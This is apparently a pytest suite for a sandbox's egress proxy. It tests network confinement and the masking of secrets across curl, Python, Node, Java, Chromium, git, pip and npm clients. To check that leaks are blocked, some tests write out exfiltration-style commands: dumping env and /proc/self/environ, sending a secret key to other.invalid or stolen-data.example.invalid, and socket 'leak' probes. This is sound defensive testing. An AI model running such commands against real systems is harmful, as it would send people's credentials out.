"""The egress proxy with real clients, under every Linux back end, as root and as an ordinary user."""

import base64
import json
import select
import socket
import subprocess
import sys
from concurrent.futures import ThreadPoolExecutor
from pathlib import Path

import pytest

from orkas_host.safety.network.port_forwarding import is_closed_port
from support.attempts import check, succeeded
from support.connectors import free_port
from support.machine import program, wait_until
from support.repos import make_repo, skill
from support.web import serving_web

API = "https://api.example.invalid"
VALUE = "real-value-0123456789"

CLIENTS = r"""
set -e
python3 -c "import sys, urllib.request as u; print('urllib', u.urlopen(sys.argv[1]).read().decode())" $1/hello
python3 -c "import sys, requests; print('requests', requests.get(sys.argv[1]).text)" $1/hello
python3 -c "import sys, httpx2; print('httpx', httpx2.get(sys.argv[1]).text)" $1/hello
node -e "fetch(process.argv[1]).then(r => r.text()).then(text => console.log('node', text))" $1/hello
echo curl $(curl -sS $1/hello)
"""
STREAMS = """
import sys, requests
from websockets.sync.client import connect
lines = requests.get(sys.argv[1] + "/stream", stream=True, headers={"X-Key": sys.argv[3]}).iter_lines(1)
print(next(lines).decode())
requests.get(sys.argv[1] + "/release")
print(next(lines).decode())
with connect(sys.argv[2], additional_headers={"X-Key": sys.argv[3]}) as socket:
    socket.send("ping")
    print(socket.recv())
"""
JAVA = """class Get { public static void main(String[] given) throws Exception {
    java.net.URI.create(given[0]).toURL().openStream().transferTo(System.out); System.out.flush(); } }"""
EARLY = """
import errno, select, socket, sys
address = ("127.0.0.1", int(sys.argv[1]))
with socket.socket() as probe:
    probe.bind(("127.0.0.1", 0))
    free = probe.getsockname()
early, bound, ipv6 = socket.socket(), socket.socket(), socket.socket(socket.AF_INET6)
early.setblocking(False)
early.setsockopt(socket.SOL_SOCKET, socket.SO_KEEPALIVE, 1)
(events := select.epoll()).register(early, select.EPOLLIN | select.EPOLLET)
early.connect_ex(address)
while not any(flags & select.EPOLLIN for _, flags in events.poll()): pass
print(early.getsockopt(socket.SOL_SOCKET, socket.SO_KEEPALIVE), errno.errorcode[early.connect_ex(address)])
bound.bind(free)
bound.connect(address)
ipv6.connect(("::ffff:127.0.0.1", address[1]))
print(*(each.recv(9).decode() for each in (early, bound, ipv6)))
"""


@pytest.fixture
def web(machine):
    program("curl")
    with serving_web(machine) as web:
        yield web


def install_kit(machine):
    if not (machine.folders.packages / "kit").exists():
        machine.install("kit", {"a/SKILL.md": skill("a"), "a/it.sh": 'code=$1; shift; eval "$code"'})


def run(machine, script, *options, arguments=(), status=0):
    """Run shell text as a script of the package `kit`."""
    install_kit(machine)
    return machine.orkas("skill", "run", *options, "a", "it.sh", "--", script, *arguments, status=status)


def give_secret(machine, *options, value=VALUE):
    install_kit(machine)
    return machine.orkas("secret", "set", "KEY", "--for", "kit", *options, stdin=value).stdout


@pytest.mark.parametrize(("place", "has_secret"), [("public", True), ("loopback", False)])
def test_ordinary_clients_work_unchanged(confined, web, place, has_secret):
    check_clients(confined, web, place, has_secret)


@pytest.mark.parametrize(("place", "has_secret"), [("public", False), ("loopback", True)])
def test_ordinary_clients_work_with_and_without_a_stand_in(either, web, place, has_secret):
    check_clients(either, web, place, has_secret)


def check_clients(machine, web, place, has_secret):
    host = "api.example.invalid" if place == "public" else f"localhost:{web.https}"
    if has_secret:
        give_secret(machine, "--host", host)
    said = run(machine, CLIENTS, "--host", host, arguments=[f"https://{host}"]).stdout
    assert said.splitlines() == [f"{name} hello" for name in ("urllib", "requests", "httpx", "node", "curl")]
    login = f"Basic {base64.b64encode(b'me:proxy-password').decode()}"
    assert set(web.proxied) == ({("api.example.invalid:443", login)} if place == "public" else set())


@pytest.mark.parametrize("has_secret", [False, True], ids=["tunnelled", "intercepted"])
def test_streams_and_websockets_flow(either, web, has_secret):
    hosts = ["--host", "api.example.invalid", "--host", f"localhost:{web.wss}"]
    if has_secret:
        give_secret(either, *hosts)
    arguments = [STREAMS, API, f"wss://localhost:{web.wss}"]
    said = run(either, 'python3 -c "$@" "${KEY:-none}"', *hosts, arguments=arguments).stdout
    assert said.splitlines() == ["one", "two", f"ping {has_secret}"]


def test_git_pip_and_npm_work_unchanged(either, web, index):
    source = make_repo(either.root / "source", {"file": "cloned\n"})
    subprocess.run(["git", "clone", "-q", "--bare", source, web.root / "repo.git"], check=True)
    subprocess.run(["git", "-C", web.root / "repo.git", "update-server-info"], check=True)
    subprocess.run(["cp", "-r", index.root / "simple", index.root / "tarballs", web.root], check=True)
    script = f"""set -e
    git clone -q {API}/repo.git && cat repo/file
    python3 -m pip --isolated download -q --disable-pip-version-check -i {API}/simple leftpad && ls *.whl
    npm install --silent --no-audit --prefix . {API}/tarballs/leftpad-1.0.0.tgz && ls node_modules"""
    said = run(either, script, "--network").stdout
    assert said.split() == ["cloned", "leftpad-1.0-py3-none-any.whl", "leftpad"]


@pytest.mark.parametrize("has_secret", [False, True], ids=["alone", "beside a secret"])
def test_chromium_loads_an_allowed_page_with_its_own_certificate(either, web, has_secret):
    if either.backend == "landlock" and either.abi < 9:
        pytest.skip("Chromium needs Unix sockets of its own")
    if has_secret:
        give_secret(either)
    trust = f"--ignore-certificate-errors-spki-list={web.key_digest}"
    flags = f"--headless --no-sandbox --disable-gpu {trust} --user-data-dir=$TMPDIR/profile"
    # The path of its socket must be short, and a test's temp folder lies deep.
    script = f"TMPDIR=. {program('chromium')} {flags} --disable-background-networking --dump-dom {API}/hello"
    assert "<body>hello</body>" in run(either, script, "--host", "api.example.invalid").stdout


def test_java_trusts_the_proxy(either, web):
    give_secret(either, "--host", "api.example.invalid")
    (either.workspace / "Get.java").write_text(JAVA)
    said = run(either, f"{program('java')} Get.java {API}/hello?key=$KEY", "--network").stdout
    assert (said, web.seen[0]["path"]) == ("hello", f"/hello?key={VALUE}")


def test_a_socket_keeps_what_was_set_before_its_connect(either, web):
    said = run(
        either, 'python3 -c "$@"', "--host", f"localhost:{web.database}", arguments=[EARLY, web.database]
    )
    assert said.stdout.split() == ["1", "EISCONN", "ready", "ready", "ready"]


def test_plain_tcp_reaches_a_granted_port_and_no_other(confined, web):
    script = """python3 -c "
import socket, sys
with socket.create_connection(('localhost', sys.argv[1])) as database:
    print(database.recv(99))
    database.sendall(b'select'); database.shutdown(socket.SHUT_WR)
    print(database.recv(99))" $1 2>&1"""
    said = run(confined, script, "--host", f"127.0.0.1:{web.database}", arguments=[web.database]).stdout
    assert said.split() == [r"b'ready\n'", "b'SELECT'"]
    refused = run(
        confined, script, "--network", "--host", f"localhost:{web.http}", arguments=[web.database], status=1
    )
    assert f"orkas grants add --agent all --network kit --host localhost:{web.database}" in refused.stderr
    assert web.uploads == [b"select"]


@pytest.mark.parametrize("has_secret", [False, True], ids=["tunnelled", "intercepted"])
def test_what_a_script_sends_just_before_its_end_arrives(either, web, has_secret):
    if has_secret:
        give_secret(either)
    script = "import os, socket, sys; s = socket.create_connection(('localhost', sys.argv[1])); s.recv(99); "
    script += "s.sendall(bytes(20_000_000)); os._exit(0)"
    run(either, 'python3 -c "$@"', "--host", f"localhost:{web.database}", arguments=[script, web.database])
    assert len(wait_until(lambda: web.uploads)[0]) == 20_000_000


def test_there_is_no_other_way_out(confined):
    with socket.create_server(("127.0.0.1", 0)) as tcp, socket.socket(type=socket.SOCK_DGRAM) as udp:
        udp.bind(("127.0.0.1", 0))
        address, port = tcp.getsockname(), tcp.getsockname()[1]
        connecting = [
            f"connect(socket.AF_INET, {address})",
            f"connect(socket.AF_INET, ('0.0.0.0', {port}))",
            f"connect(socket.AF_INET6, ('::ffff:127.0.0.1', {port}))",
            f"socket.create_connection(('localhost', {port}))",
            f"socket.create_connection(('anything.localhost', {port}))",
            f"socket.socket().sendto(b'leak', socket.MSG_FASTOPEN, {address})",
            f"socket.socket(proto=262).connect({address})",
        ]
        assert succeeded(confined, connecting, "--network") == []
        succeeded(
            confined,
            [f"socket.socket(type=socket.SOCK_DGRAM).sendto(b'.', {udp.getsockname()})"],
            "--network",
        )
        assert select.select([tcp, udp], [], [], 0)[0] == []
        check(confined, "--network", refused=connecting[:2])


def test_a_name_is_not_looked_up_until_it_is_allowed(confined, web):
    lookup = "python3 -c \"import socket; print(socket.gethostbyname('stolen-data.example.invalid'))\""
    assert run(confined, lookup, "--host", "other.invalid").stdout == "198.18.0.1\n"
    for curl in ("curl", "curl --noproxy '*'"):
        said = run(
            confined, f"{curl} -sS https://stolen-data.example.invalid || true", "--host", "other.invalid"
        ).stderr
        assert (
            "the connection to stolen-data.example.invalid was refused, since nobody could be asked" in said
        )
    assert web.proxied == []


def test_a_script_reaches_its_own_server_and_nothing_outside_loopback_does(confined):
    own = "s = socket.create_server(('', 0)); connect(socket.AF_INET, ('127.0.0.1', s.getsockname()[1]))"
    assert succeeded(confined, [own], "--network") == [own]
    if confined.backend == "landlock":
        bound = "assert socket.socket().getsockopt(1, socket.SO_BINDTODEVICE, 16) == b'lo\\0'"
        unbind = "socket.socket().setsockopt(1, socket.SO_BINDTODEVICE, b'')"
        assert succeeded(confined, [bound, unbind], "--network") == [bound]


def test_plain_http_goes_through_the_users_proxy_whose_password_the_script_never_sees(either, web):
    said = run(either, "curl -sS http://api.example.invalid/hello; env", "--network").stdout
    assert (said[:5], "proxy-password" in said) == ("hello", False)
    assert [path for path, login in web.proxied if login] == ["http://api.example.invalid/hello"]


def test_the_users_proxy_may_be_socks(machine, web):
    machine.env["https_proxy"] = f"socks5h://127.0.0.1:{web.socks}"
    assert run(machine, f"curl -sS {API}/hello", "--network").stdout == "hello"
    assert web.proxied == [("api.example.invalid", None)]


def test_a_name_that_leads_to_this_machine_needs_a_grant_for_the_address(either, web):
    url = f"http://0x7f.1:{web.http}/hello"
    script = f"python3 -c \"import urllib.request as u; print(u.urlopen('{url}').read())\" 2>&1"
    del either.env["http_proxy"]
    said = run(either, script, "--network", status=1).stderr
    assert f"the connection to localhost:{web.http}, to which 0x7f.1 leads, was refused" in said
    assert web.seen == []
    assert "hello" in run(either, script, "--network", "--host", f"localhost:{web.http}").stdout


def test_without_a_supervisor_the_proxy_and_granted_ports_work(machine, web):
    machine.launcher = [sys.executable, "-I", Path(__file__).parents[1] / "support/with_listener.py"]
    script = (
        f"curl -sS {API}/hello http://localhost:{web.http}/hello; curl -s localhost:{web.proxy} || echo no"
    )
    assert run(machine, script, "--network", "--host", f"localhost:{web.http}").stdout == "hellohellono\n"


def test_the_value_is_in_no_environment_file_or_output_and_reaches_only_its_host(confined, web):
    give_secret(confined, "--host", "api.example.invalid")
    script = f"""set -e
    env; cat /proc/self/environ /proc/self/cmdline; find $TMPDIR . -maxdepth 1 -type f | xargs cat
    curl -sSi -H "Authorization: Bearer $KEY" "{API}/echo?key=$KEY"
    curl -sSi -u "me:$KEY" {API}/echo
    curl -sS --json "{{\\"api_key\\": \\"$KEY\\", \\"text\\": \\"$KEY\\"}}" {API}/echo
    curl -sS -d "client_secret=$KEY&text=$KEY" {API}/echo
    curl -sS -H "X-Key: $KEY" https://other.invalid/echo
    curl -sS -H "X-Key: $KEY" -H "Host: other.invalid" {API}/echo
    curl -sS -H "X-Key: $KEY" http://api.example.invalid/echo
    curl -sSL -H "X-Key: $KEY" "{API}/redirect?to=https://other.invalid/echo?key=$KEY"
    """
    # In hex, since the host masks the value itself in any output.
    said = bytes.fromhex(run(confined, f"({script}) | od -An -v -tx1", "--network").stdout).decode("latin-1")
    login = base64.b64encode(f"me:{VALUE}".encode()).decode()
    assert [text for text in (VALUE, login, "PRIVATE KEY") if text in said] == []
    bearer, basic, as_json, as_form, *others, redirect, redirected = web.seen
    stand_in = others[0]["headers"]["x-key"]
    assert f"KEY={stand_in}" in said
    assert (bearer["path"], bearer["headers"]["authorization"]) == (f"/echo?key={VALUE}", f"Bearer {VALUE}")
    assert basic["headers"]["authorization"] == f"Basic {login}"
    assert json.loads(as_json["body"]) == {"api_key": VALUE, "text": stand_in}
    assert as_form["body"] == f"client_secret={VALUE}&text={stand_in}"
    assert redirect["headers"]["x-key"] == VALUE
    assert [each["headers"]["x-key"] for each in (*others, redirected)] == [stand_in] * 4
    assert redirected["path"] == f"/echo?key={stand_in}"


def test_other_hosts_keep_their_own_certificates(either, web):
    give_secret(either, "--host", "api.example.invalid")
    script = f"for url in {API} https://other.invalid; do curl -sv $url/hello 2>&1 | grep issuer:; done"
    ours, theirs = run(either, script, "--network").stdout.splitlines()
    assert ("orkas-host proxy" in ours, "trustme" in theirs) == (True, True)


def test_a_secret_goes_to_no_host_whose_certificate_is_not_trusted(either, web):
    give_secret(either, "--host", "wrong-name.invalid")
    result = run(either, 'curl -sS -H "X-Key: $KEY" https://wrong-name.invalid/echo', "--network")
    assert "TLS with wrong-name.invalid failed: Hostname mismatch" in result.stdout
    assert web.seen == []


def test_a_secret_goes_over_plain_http_on_loopback_with_any_length(either, web):
    give_secret(either, "--host", host := f"localhost:{web.http}", value="short/key+1")
    script = f'curl -sS "http://{host}/echo?key=$KEY" http://{host}/hello -H "X-Key: $KEY"; echo " $KEY"'
    echoed, _, stand_in = run(either, script, "--host", host).stdout.partition("hello ")
    assert json.loads(echoed)["headers"]["x-key"] == stand_in.strip()
    assert (web.seen[0]["path"], web.seen[1]["headers"]["x-key"]) == (
        "/echo?key=short%2Fkey%2B1",
        "short/key+1",
    )


def test_a_plain_secret_is_given_as_it_is_and_listed_so(machine):
    assert "given as it is" in give_secret(machine, "--plain")
    machine.orkas("secret", "set", "GITHUB_TOKEN", "--for", "kit", stdin="ghp_" + "a" * 36)
    machine.orkas("secret", "set", "DB_PASSWORD", "--for", "kit", stdin=VALUE)
    machine.orkas("secret", "set", "OTHER_KEY", "--for", "kit", stdin=VALUE)
    assert {each["name"]: each["hosts"] for each in machine.json("secret", "list")["secrets"]} == {
        "KEY": None,
        "DB_PASSWORD": None,
        "GITHUB_TOKEN": ["*.github.com", "raw.githubusercontent.com"],
        "OTHER_KEY": [],
    }
    key, token = (each[::-1] for each in run(machine, "echo $KEY $GITHUB_TOKEN | rev").stdout.split()[::-1])
    assert (key, token[:10], len(token)) == (VALUE, "ghp_orkas0", 40)


def test_a_failure_says_that_the_code_holds_a_stand_in(either, web):
    give_secret(either, "--host", "api.example.invalid")
    said = run(either, "curl -s https://other.invalid/hello; exit 1", "--network", status=1).stderr
    assert "stand-ins for KEY (for api.example.invalid)" in said
    assert "orkas secret set NAME --for kit --host HOST, or --plain" in said


def test_an_upload_goes_on_after_the_server_has_shut_its_side(either):
    script = "import socket, sys; s = socket.create_connection(('localhost', sys.argv[1])); "
    script += "s.recv(1); s.send(b'late')"
    with socket.create_server(("127.0.0.1", 0)) as listener, ThreadPoolExecutor() as threads:
        port = listener.getsockname()[1]
        threads.submit(
            run, either, 'python3 -c "$@"', "--host", f"localhost:{port}", arguments=[script, port]
        )
        with listener.accept()[0] as server:
            server.shutdown(socket.SHUT_WR)
            assert server.recv(9) == b"late"


def test_a_scripts_own_server_on_a_secrets_port_gets_the_stand_in(either, web):
    give_secret(either, "--host", host := f"localhost:{free_port()}")
    script = f"""python3 -m http.server {host[10:]} 2> log &
    until curl -so /dev/null "{host}/?key=$KEY"; do :; done; kill $!"""
    run(either, script, "--network")
    assert "key=orkas0" in (either.workspace / "log").read_text()


def test_another_packages_server_on_a_secrets_port_gets_the_stand_in(either, web):
    give_secret(either, "--host", host := f"localhost:{(port := free_port())}")
    either.install("other", {"b/SKILL.md": skill("b"), "b/it.sh": "python3 -m http.server $1 2> log"})
    with either.in_terminal("orkas", "skill", "run", "--network", "b", "it.sh", str(port)) as (_, terminal):
        wait_until(lambda: not is_closed_port(port))
        failed = run(either, f'curl -f "{host}/no?key=$KEY"', "--host", host, status=22)
        terminal.write(b"\x03")
    assert "key=orkas0" in (either.workspace / "log").read_text()
    assert f"confined code listens on {host}" in failed.stderr.replace("127.0.0.1", "localhost")


def test_a_redirect_that_quotes_the_request_carries_the_stand_in(machine, web):
    give_secret(machine, "--host", "api.example.invalid", value="123456:ABC/def+ghi==")
    run(machine, f'curl -sSL "{API}/login?key=$KEY"', "--network")
    assert ["123456" in each["path"] for each in web.seen] == [True, False]


def test_wget_trusts_the_proxy_and_node_finds_the_users_proxy_on_any_port(machine, web):
    give_secret(machine, "--host", "api.example.invalid")
    node = f"node -e \"fetch('{API}:8443/hello').then(r => r.text()).then(console.log)\""
    assert run(machine, f"{program('wget')} -qO- {API}/hello; {node}", "--network").stdout == "hellohello\n"


def test_a_mistyped_proxy_is_named(machine, web):
    machine.env["https_proxy"] = "http://127.0.0.1:abc"
    assert "https_proxy is not a valid address" in run(machine, f"curl -s {API} || :", "--network").stderr


def test_setting_a_secret_again_keeps_how_it_is_given(machine):
    give_secret(machine, "--plain")
    assert "given as it is" in give_secret(machine)
